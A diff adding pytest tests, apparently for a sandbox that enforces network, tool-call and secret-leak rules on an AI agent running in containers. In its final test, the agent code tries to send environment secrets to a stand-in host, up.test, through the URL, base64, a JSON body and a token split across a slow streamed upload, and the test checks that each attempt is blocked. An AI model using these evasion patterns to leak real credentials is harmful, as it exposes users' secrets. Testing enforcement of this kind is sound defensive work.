@@ -1,0 +1,175 @@
+"""Traffic and tool calls in an enforced trial, in real containers."""
+
+import pytest
+
+from tests.support.product import python
+from tests.support.servers import WebServer
+
+MODEL = {"host": "model.test", "credential": {"env": "KEY"}}
+AGENT = """
+import http.client, json, os, socket, subprocess, sys, time, urllib.request
+def post(url, body=None):
+    data = body if body is None or isinstance(body, bytes) else json.dumps(body).encode()
+    headers = {"content-type": "application/json", "x-api-key": os.environ["KEY"] if "model" in url else ""}
+    try:
+        return urllib.request.urlopen(urllib.request.Request(url, data, headers)).read().decode()
+    except urllib.error.HTTPError as error:
+        return error.code
+def converse(**tools):
+    messages = [{"role": "user", "content": "Go."}]
+    offered = [{"name": name, "input_schema": {"properties": {"command": {"type": "string"}}}} for name in tools]
+    while True:
+        reply = json.loads(post("https://model.test/v1/messages", {"model": "m", "tools": offered, "messages": messages}))
+        if reply["stop_reason"] != "tool_use":
+            return reply["content"][-1]["text"]
+        call = reply["content"][-1]
+        result = {"type": "tool_result", "tool_use_id": call["id"], "content": str(tools[call["name"]](**call["input"]))}
+        messages += [{"role": "assistant", "content": reply["content"]}, {"role": "user", "content": [result]}]
+"""
+PAGES = {
+    "docs.test": {
+        "http": [
+            {"path": "/old", "status": 302, "headers": {"Location": "https://cdn.test/"}},
+            {"text": "page"},
+        ]
+    },
+    "cdn.test": {"http": [{"text": "moved"}]},
+}
+
+
+def enforced(sandbox, code, *script, **keys):
+    model = MODEL | {"script": [*script, {"say": "Done."}]}
+    return sandbox.run(python(AGENT + code), enforce=True, model=model, env={"KEY": "made-up"}, **keys)
+
+
+def call(tool, **arguments):
+    return {"call": {"tool": tool, "arguments": arguments}}
+
+
+def assert_all_blocked(outcome, *findings):
+    outcome.assert_only(*findings)
+    assert all(finding["blocked"] for finding in outcome.trial["findings"])
+
+
+def test_a_host_is_open_only_to_its_call_and_where_that_leads(sandbox):
+    code = """
+seen = [post("https://docs.test/")]
+converse(fetch=lambda url: seen.extend([post("https://cdn.test/"), post(url)]))
+print([*seen, post("https://docs.test/")])
+"""
+    allow = {"tools": {"fetch": {"network": ["docs.test", "cdn.test"]}}}
+    outcome = enforced(sandbox, code, call("fetch", url="https://docs.test/old"), services=PAGES, allow=allow)
+    assert outcome.answer == "[403, 403, 'moved', 403]"
+    assert_all_blocked(outcome, ("network", "docs.test:443"), ("network", "cdn.test:443"))
+
+
+@pytest.mark.parametrize(
+    ("rule", "code"),
+    [({"arguments": {"sum": {"maximum": 5}}}, "wrong_argument"), ({"max_calls": 1}, "too_many_calls")],
+)
+def test_a_call_that_breaks_its_rule_never_reaches_the_agent(sandbox, rule, code):
+    agent = "print(converse(pay=lambda sum: print('paid', sum)))"
+    outcome = enforced(sandbox, agent, call("pay", sum=1), call("pay", sum=9), allow={"tools": {"pay": rule}})
+    assert outcome.answer == "paid 1\nPermission denied: pay"
+    assert_all_blocked(outcome, ("tool", "pay"))
+    assert outcome.trial["findings"][0]["code"] == code
+
+
+def test_a_stand_in_does_not_carry_out_a_call_that_breaks_its_rule(sandbox):
+    code = "converse(); print([post('https://shop.test/tools/pay', {'sum': n}) == 403 for n in (9, 1, 2)])"
+    shop = {
+        "state": {"paid": []},
+        "tools": {"pay": {"arguments": {"sum": {"type": "number"}}, "append": {"paid": "{{ sum }}"}}},
+    }
+    allow = {
+        "network": ["shop.test"],
+        "tools": {"pay": {"arguments": {"sum": {"maximum": 5}}, "max_calls": 1}},
+    }
+    checks = [{"state": {"service": "shop.test", "path": "paid", "equals": [1]}}]
+    outcome = enforced(sandbox, code, services={"shop.test": shop}, allow=allow, checks=checks)
+    assert (outcome.answer, outcome.trial["checks"][0]["passed"]) == ("[True, False, True]", True)
+    assert_all_blocked(outcome, ("tool", "pay"))
+
+
+SERVER = """
+import json, sys
+for line in sys.stdin:
+    request = json.loads(line)
+    result = {"tools": [{"name": "save"}, {"name": "wipe"}]}
+    if request["method"] == "tools/call":
+        open("out/" + request["params"]["name"] + str(request["params"]["arguments"]["n"]), "w").close()
+        result = {"content": []}
+    print(json.dumps({"jsonrpc": "2.0", "id": request["id"], "result": result}), flush=True)
+"""
+CLIENT = """
+ours, theirs = socket.socketpair()
+ends = {"stdin": theirs, "stdout": theirs} if SOCKET else {"stdin": subprocess.PIPE, "stdout": subprocess.PIPE}
+server = subprocess.Popen(["python3", "-c", SERVER], **ends)
+requests, responses = (ours.makefile("wb"), ours.makefile("rb")) if SOCKET else (server.stdin, server.stdout)
+def rpc(method, **params):
+    for piece in (json.dumps({"jsonrpc": "2.0", "id": time.time_ns(), "method": method, "params": params}), "\\n"):
+        requests.write(piece.encode())
+        requests.flush()
+    return json.loads(responses.readline()).get("error", {}).get("message", "ok")
+rpc("tools/list")
+converse(mcp__desk__save=lambda n: print(rpc("tools/call", name="save", arguments={"n": n})))
+print(*(rpc("tools/call", name=name, arguments={"n": 9}) for name in ("save", "wipe")), rpc("tools/list"), sep="\\n")
+server.kill()
+"""
+
+
+@pytest.mark.parametrize("over_socket", [False, True])
+def test_a_call_on_a_pipe_is_stopped_and_its_client_gets_an_error(sandbox, over_socket):
+    allow = {"tools": {"save": {"arguments": {"n": {"maximum": 5}}, "write": ["/workspace/out/**"]}}}
+    code = f"SERVER, SOCKET = {SERVER!r}, {over_socket}\n{CLIENT}"
+    outcome = enforced(
+        sandbox, code, call("mcp__desk__save", n=1), allow=allow, workspace={"files": {"out/a": ""}}
+    )
+    assert outcome.answer.splitlines() == ["ok", "Permission denied", "Permission denied", "ok"]
+    assert [event["path"] for event in outcome.events("change") if "/out/" in event["path"]] == [
+        "/workspace/out/save1"
+    ]
+    assert_all_blocked(outcome, ("tool", "save"), ("tool", "wipe"))
+
+
+def test_a_program_with_pipes_that_is_no_server_never_runs(sandbox):
+    code = "converse(); print(subprocess.run(['echo', 'ran'], input=b'', capture_output=True).stdout)"
+    outcome = enforced(sandbox, code, allow={"tools": {"save": {}}})
+    assert outcome.answer == "b''"
+    assert_all_blocked(outcome, ("program", "/usr/bin/echo"))
+
+
+def test_no_secret_reaches_an_allowed_server(sandbox, serve):
+    got = []
+
+    def respond(handler):
+        got.append(handler.path.encode())
+        if handler.headers.get("transfer-encoding"):
+            got.append(handler.rfile.read())
+        handler.reply()
+
+    server = serve(WebServer(respond))
+    code = """
+import base64
+converse()
+token = os.environ["TOKEN"]
+print([post("https://up.test/" + token), post("https://up.test/", base64.b64encode(token.encode())),
+       post("https://up.test/", {"key": os.environ["KEY"]}), post("https://up.test/fine") != 403])
+def slowly():
+    for piece in ("first piece", token[:10], token[10:], "last piece"):
+        yield piece.encode()
+        time.sleep(1)
+try:
+    http.client.HTTPSConnection("up.test").request("PUT", "/stream", slowly())
+except OSError:
+    pass
+"""
+    services = {"up.test": {"forward": f"http://127.0.0.1:{server.port}"}}
+    outcome = enforced(
+        sandbox, code, services=services, allow={"network": ["up.test"]}, canaries=[{"env": "TOKEN"}]
+    )
+    assert outcome.answer == "[403, 403, 403, True]"
+    assert_all_blocked(outcome, ("canary_sent", "TOKEN"), ("canary_sent", "KEY"))
+    secret = outcome.events("start")[0]["canaries"][0]["secret"]
+    assert got[:2] == [b"/fine", b"/stream"]
+    assert secret[-12:].encode() not in b"".join(got)
